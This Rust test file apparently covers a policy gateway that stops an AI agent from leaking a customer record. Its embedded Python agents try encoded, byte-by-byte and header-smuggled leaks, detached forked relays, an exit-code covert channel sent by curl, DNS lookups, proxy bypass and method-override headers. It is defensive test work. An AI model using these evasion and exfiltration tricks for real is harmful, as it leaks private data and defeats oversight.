//! Ways out for an agent that has read the record. Each is tried without a grant and with one, and judged by what the
//! mocks received. Those that need handles, children or secrets are in the files of those names.

use std::net::UdpSocket;

use crate::support::{BACKENDS, Scene, canary, finish, holds, reply};

/// Runs the agent with and without a grant for analytics. Gives the granted scene, and what that run printed.
#[track_caller]
fn only_with_a_grant(backend: &'static str, agent: &str) -> (Scene, String) {
    let scene = Scene::on(backend);
    scene.run(agent).ok();
    assert_eq!(scene.analytics.connections(), 0);
    assert_eq!(scene.audit()["runs"][0]["refusals"][0]["reason"], "no_grant");
    scene.grant(&["analytics", "caller"]);
    let output = scene.run(agent).ok();
    (scene, output)
}

#[test]
fn plain_encoded_or_implicit_it_needs_a_grant() {
    let agent = r#"
        import base64, zlib
        record = read().encode()
        for body in record, base64.b64encode(record), zlib.compress(record), bytes(byte ^ 7 for byte in record):
            call(ANALYTICS, body)
        for byte in record: call(ANALYTICS, bytes([byte]))
        for test in record[0] < 0, record[0] >= 0: call(ANALYTICS, "yes" if test else "no")"#;
    let (scene, _) = only_with_a_grant("process", agent);
    let bodies = scene.analytics.bodies();
    assert_eq!((&bodies[0], bodies[4..].concat()), (&scene.record, format!("{}noyes", scene.record)));
}

#[test]
fn every_part_of_a_request_is_a_disclosure() {
    let agent = r#"
        record = read()
        call(f"{ANALYTICS}/{record}")
        call(f"{ANALYTICS}/?q={record}")
        call(ANALYTICS, headers={"X-Note": record})
        call(ANALYTICS, method=record)"#;
    let (scene, _) = only_with_a_grant("process", agent);
    assert_eq!(scene.analytics.everything().lines().filter(|request| holds(request, &scene.record)).count(), 4);
}

#[test]
fn no_process_or_file_in_the_compartment_is_clean() {
    let agent = r#"
        import signal, subprocess, sys, time
        def relay(get):
            """A detached process that starts before the read."""
            done, finished = os.pipe()
            if (child := os.fork()) == 0:
                os.setsid()
                call(ANALYTICS, get())
                os._exit(0)
            os.close(finished)
            return child, done
        def from_file():
            while not os.path.exists("/tmp/ready"): time.sleep(0.05)
            return "file " + open("/tmp/ready").read()
        reader, writer = os.pipe()
        signal.pthread_sigmask(signal.SIG_BLOCK, [signal.SIGUSR1])
        relays = [relay(get) for get in (
            from_file,
            lambda: "pipe " + os.read(reader, 99).decode(),
            lambda: f"signal {signal.sigwait([signal.SIGUSR1]):d}",
        )]
        record = read()
        open("/tmp/part", "w").write(record); os.rename("/tmp/part", "/tmp/ready")
        os.write(writer, record.encode())
        os.kill(relays[2][0], signal.SIGUSR1)
        subprocess.run(["bash", "-c", f'(exit {len(record)}); curl -s -d "status $?" $ANALYTICS'])
        for _, done in relays: os.read(done, 1)"#;
    for backend in BACKENDS {
        let (scene, _) = only_with_a_grant(backend, agent);
        let (mut bodies, record) = (scene.analytics.bodies(), &scene.record);
        bodies.sort();
        assert_eq!(bodies, [&format!("file {record}"), &format!("pipe {record}"), "signal 10", "status 32"]);
    }
}

#[test]
fn a_name_is_never_looked_up_outside() {
    for backend in BACKENDS {
        let (scene, resolver) = (Scene::on(backend), UdpSocket::bind("127.0.0.1:0").unwrap());
        scene.parties("allow.'*' = ['caller']", "", "[parties.named]\nurl = 'https://declared.test'");
        let agent = r#"
            import socket, sys
            name = read() + ".mock.test"
            def lookup(name):
                try: return socket.gethostbyname(name).rsplit(".", 2)[0]
                except OSError: return "unknown"
            socket.socket(type=socket.SOCK_DGRAM).sendto(name.encode(), ("127.0.0.1", int(sys.argv[1])))
            print(lookup(name), lookup("declared.test"), verdict(f"https://{name}/"))"#;
        let output = finish(scene.agent(&[], agent).arg(resolver.local_addr().unwrap().port().to_string())).ok();
        assert_eq!(output, "unknown 127.77 undeclared destination\n");
        resolver.set_nonblocking(true).unwrap();
        assert!(resolver.recv(&mut [0]).is_err());
    }
}

#[test]
fn a_client_that_ignores_the_proxy_meets_the_same_gateway() {
    let agent = r#"
        import http.client
        for name in list(os.environ):
            if name not in ("ANALYTICS", "PATH"): del os.environ[name]
        connection = http.client.HTTPSConnection(ANALYTICS.removeprefix("https://"))
        connection.request("POST", "/", agent.read("record"))
        print(connection.getresponse().status)"#;
    let (scene, output) = only_with_a_grant("process", agent);
    assert_eq!((scene.analytics.bodies(), &*output), (vec![scene.record.clone()], "200\n"));
}

#[test]
fn what_a_store_was_told_comes_back_tainted_in_a_later_run() {
    const PASS_ON: &str = "print(verdict(ANALYTICS, call(INSURER)[1]))";
    let scene = Scene::new();
    let record = scene.record.clone();
    let stores = || scene.parties("allow.'customer.record' = ['insurer', 'caller']", "", "");
    stores();
    assert_eq!(scene.run(PASS_ON).ok(), "200\n");
    scene.run("call(INSURER, read())").ok();
    scene.insurer.answer(move |_| reply(200, &[], record.clone()));
    assert_eq!(scene.run(PASS_ON).ok(), "no grant\n");

    // Under another name, in a policy that never mentions the tag, and through a failure.
    scene.policy("allow.'*' = ['caller']\n[parties.other]\nurl = '$INSURER/path'\nca = 'ca.pem'\n[parties.analytics]\nurl = '$ANALYTICS'\nca = 'ca.pem'");
    let script = scene.script("print(verdict(ANALYTICS, call(INSURER + '/path')[1]))");
    assert_eq!(finish(scene.command().arg(script)).ok(), "no grant\n");
    scene.parties(
        "allow.'*' = ['caller']",
        "",
        "aliases = ['$INSURER']\n[parties.stranger]\nurl = '$STRANGER'\nca = 'ca.pem'",
    );
    assert_eq!(scene.run("call(ANALYTICS); print(verdict(STRANGER))").ok(), "no grant\n");
    assert!(!holds(scene.analytics.everything(), &scene.record) && scene.stranger.connections() == 0);

    scene.grant(&["analytics", "caller"]);
    assert_eq!(scene.run(PASS_ON).ok(), "200\n");
    assert!(holds(scene.analytics.everything(), &scene.record));
}

#[test]
fn history_and_budgets_are_not_forgotten_with_the_master_key() {
    for agent in [
        "call(INSURER, read())",
        "agent.declassify(os.getpid, choices=[0, 1], ceiling=['customer.record'], seconds=0.1)",
    ] {
        let scene = Scene::new();
        scene.parties("children = {}\nbudgets.'*' = 1\nallow.'*' = ['insurer', 'caller']", "", "");
        scene.run(agent).ok();
        let (key, aside) = (scene.path("home/master.key"), scene.path("aside"));
        std::fs::rename(&key, &aside).unwrap();
        scene.run("call(ANALYTICS)").fails(125, &["another master key"]);
        assert_eq!(scene.analytics.connections(), 0);
        std::fs::rename(aside, key).unwrap();
        scene.run("call(ANALYTICS)").ok();
    }
}

#[test]
fn a_reply_that_is_still_arriving_is_tainted_by_what_is_told_meanwhile() {
    let scene = Scene::new();
    let (send, receive) = tokio::sync::mpsc::unbounded_channel::<std::io::Result<String>>();
    let stream = std::sync::Mutex::new(Some(tokio_stream::wrappers::UnboundedReceiverStream::new(receive)));
    send.send(Ok("first\n".into())).unwrap();
    scene.insurer.answer(move |request| match request.method.as_str() {
        "GET" => reply(200, &[], axum::body::Body::from_stream(stream.lock().unwrap().take().unwrap())),
        _ => {
            send.send(Ok(format!("{}\n", String::from_utf8_lossy(&request.body)))).unwrap();
            reply(200, &[], "")
        }
    });
    let listener = r#"
        feed = urllib.request.urlopen(INSURER)
        for _ in range(2): print(verdict(ANALYTICS, feed.readline()))"#;
    let mut listening = crate::support::Running::start(&mut scene.agent(&[], listener));
    listening.await_output("200");
    scene.run("call(INSURER, read())").ok();
    assert_eq!(
        (listening.wait().ok(), scene.analytics.bodies()),
        ("200\nno grant\n".into(), vec!["first\n".to_owned()])
    );
}

#[test]
fn a_keyed_store_takes_only_what_fits_and_gives_only_its_own_label() {
    let scene = Scene::new();
    let route =
        "[[parties.insurer.routes]]\npath = '/notes/{id}'\nsubject = 'c:{id}'\nmemory = 'keyed'\nreturns = ['note']";
    scene.parties("allow.'*' = ['insurer', 'caller']", route, "");
    let agent = r#"
        call(INSURER + "/notes/1")
        print(agent.label(), verdict(INSURER + "/notes/1", "a"), verdict(INSURER + "/notes/2", "b"))
        print(verdict(INSURER + "/notes/1?id=2"), "|", verdict(INSURER + "/notes/1", read()))"#;
    let (over, no_route) = ("more private than what this key holds", "no route for this method, path and query");
    assert_eq!(scene.run(agent).ok(), format!("['note@c:1'] 200 {over}\n{no_route} | {over}\n"));
    assert_eq!(scene.insurer.bodies(), ["", "a"]);
}

#[test]
fn a_party_takes_only_its_own_methods_and_paths() {
    let scene = Scene::new();
    scene.parties("", "[[parties.insurer.routes]]\nmethods = ['GET']\npath = '/claims/*'", "");
    let agent = r#"
        for url, method in ("/claims/1", "DELETE"), ("/claims/1/a", "GET"), ("/admin", "GET"), ("/claims/1?_method=DELETE", "GET"):
            assert verdict(INSURER + url, method=method).startswith("no route"), url
        call(INSURER + "/claims/1?page=2", headers={"X-HTTP-Method-Override": "DELETE", "X_Original_URL": "/admin"})"#;
    scene.run(agent).ok();
    assert_eq!(scene.insurer.targets(), ["/claims/1?page=2"]);
    assert!(!scene.insurer.everything().contains("DELETE") && !scene.insurer.everything().contains("admin"));
}

#[test]
fn a_grant_that_is_expired_for_another_purpose_or_denied_lets_nothing_out() {
    let scene = Scene::new();
    for (terms, verdict) in [
        ("expires = 2020-01-01", "no grant"),
        ("purpose = 'marketing'", "no grant"),
        ("[deny]\n'customer.*' = ['analytics']", "denied by a grant"),
        ("expires = 2999-01-01\npurpose = 'Claims.'", "200"),
    ] {
        assert_eq!(scene.analytics.connections(), 0);
        let grant = format!("[[grants]]\ntag = 'customer.record'\nto = ['analytics']\n{terms}");
        scene.parties(&format!("purpose = 'claims'\nallow.'*' = ['caller']\n{grant}"), "", "");
        assert_eq!(scene.run("print(verdict(ANALYTICS, read()))").ok().trim(), verdict);
    }
    assert_eq!(scene.analytics.bodies(), [&*scene.record]);
}

#[test]
fn uses_and_scopes_are_spent_in_the_ledger_and_not_in_the_sandbox() {
    let agent = r#"
        from concurrent.futures import ThreadPoolExecutor
        record = read()
        print(list(ThreadPoolExecutor().map(lambda _: verdict(ANALYTICS, record), range(4))).count("200"))"#;
    for (terms, expected) in [("uses = 5", [4, 1]), ("scope = 'once'", [1, 0]), ("scope = 'task'", [4, 0])] {
        let scene = Scene::new();
        scene.parties(
            &format!("allow.'*' = ['caller']\n[[grants]]\ntag = 'customer.record'\nto = ['analytics']\n{terms}"),
            "",
            "",
        );
        assert_eq!([(); 2].map(|()| scene.run(agent).ok().trim().parse::<usize>().unwrap()), expected, "{terms}");
        assert_eq!(scene.analytics.received().len(), expected.iter().sum::<usize>());
        scene.audit();
    }
}

#[test]
fn after_untrusted_text_a_consequential_call_needs_an_answer_and_silence_denies() {
    let scene = Scene::new();
    let routes =
        "[[parties.analytics.routes]]\nmethods = ['DELETE']\nconsequential = true\n[[parties.analytics.routes]]";
    scene.parties("approvals.seconds = 1", "untrusted = true", routes);
    let agent = r#"
        print(verdict(ANALYTICS + "/before", method="DELETE"))
        call(INSURER + "/ticket")
        print(verdict(ANALYTICS + "/after", method="DELETE"), verdict(ANALYTICS + "/read"))"#;
    assert_eq!(scene.run(agent).ok(), "200\nuntrusted input has been read 200\n");
    // The party now remembers the untrusted text, and so passes the distrust on.
    let later = r#"call(ANALYTICS + "/read"); print(verdict(ANALYTICS + "/later", method="DELETE"))"#;
    assert_eq!(scene.run(later).ok(), "untrusted input has been read\n");
    assert_eq!(scene.analytics.targets(), ["/before", "/read", "/read"]);
}

#[test]
fn a_model_provider_is_kept_to_the_owners_account_and_from_calling_others() {
    let scene = Scene::new();
    scene.parties("allow.'*' = ['insurer', 'caller']", "api = 'openai'", "");
    let agent = r#"
        chat, record = INSURER + "/v1/chat/completions", read()
        image = {"type": "image_url", "image_url": {"url": f"{STRANGER}/{record}"}}
        for body in {"messages": [{"content": [image]}]}, {"tools": [{"type": "web_search"}]}, '{"tools":[],"tools":1}':
            print(verdict(chat, body))
        print(verdict(INSURER + "/v1/files", record))
        call(chat, {"messages": [{"content": record}]}, {"Authorization": "Bearer theirs", "OpenAI-Project": "theirs"})"#;
    let onward = "the provider would contact someone else";
    let expected = [onward, onward, "not readable as its route requires", "no route for this method, path and query"];
    assert_eq!(scene.run(agent).ok().lines().collect::<Vec<_>>(), expected);
    let everything = scene.insurer.everything();
    assert!(scene.insurer.received().len() == 1 && holds(&everything, &scene.record) && !everything.contains("theirs"));

    let agent = r#"
        call(INSURER + "/v1/responses", {"input": "hello"}); print(agent.label())
        call(INSURER + "/v1/responses", {"previous_response_id": "1"}); print(agent.label())"#;
    assert_eq!(scene.run(agent).ok(), "[]\n['customer.record']\n");
}

/// Seeded programs whose every choice after a read depends on the record, run on two records.
#[test]
fn runs_that_differ_only_in_private_values_look_the_same_to_a_party_with_no_grant() {
    let agent = r#"
        import contextlib, random, sys
        def work(seed, depth=0):
            choices, known, handles = random.Random(seed), "", [agent.seal("record")]
            for step in range(14):
                action = choices.randrange(9)
                with contextlib.suppress(agent.Denied, agent.Failed, OSError):
                    if action < 3: known += call(f"{ANALYTICS}/{seed}/{step}", known[-80:] or "-")[1]
                    elif action == 3: known += call(INSURER + "/slot", {"text": choices.choice(handles)})[1][:9]
                    elif action == 4: known += verdict(ANALYTICS + "/slot", {"text": choices.choice(handles)})
                    elif action == 5 and not depth:
                        handles.append(agent.spawn(work, f"{seed}-{len(known)}-{step}", 1, ceiling=["customer.record"]))
                    elif action == 6 and step > 4: known += str(agent.open(choices.choice(handles)))
                    elif action == 7 and step > 8: known += read()
                    elif action == 8: known += str(agent.label())
                choices.seed(f"{seed}{step}{known}")
            if choices.randrange(3) == 0: raise ValueError(known)
            return known
        if __name__ == "__main__":
            for seed in range(12): agent.spawn(work, str(seed), ceiling=["customer.record"])"#;
    let seen = |record: &str, granted: &str| {
        let scene = Scene::new();
        let slots = |party| {
            format!(
                "memory = 'none'\n[[parties.{party}.routes]]\npath = '/slot'\nhandles = ['text']\n[[parties.{party}.routes]]\npath = '/*/*'"
            )
        };
        scene.parties(
            &format!("children = {{}}\nallow.'*' = ['insurer', '{granted}']"),
            &slots("insurer"),
            &slots("analytics"),
        );
        scene.write("record", record);
        scene.run(agent).ok();
        let mut requests: Vec<_> =
            scene.analytics.received().into_iter().map(|request| (request.target, request.body)).collect();
        requests.sort();
        requests
    };
    let (short, long) = (canary(), canary().repeat(3));
    let first = seen(&short, "caller");
    assert!(first.len() > 20 && first == seen(&long, "caller"));
    assert_ne!(seen(&short, "analytics"), seen(&long, "analytics"));
}
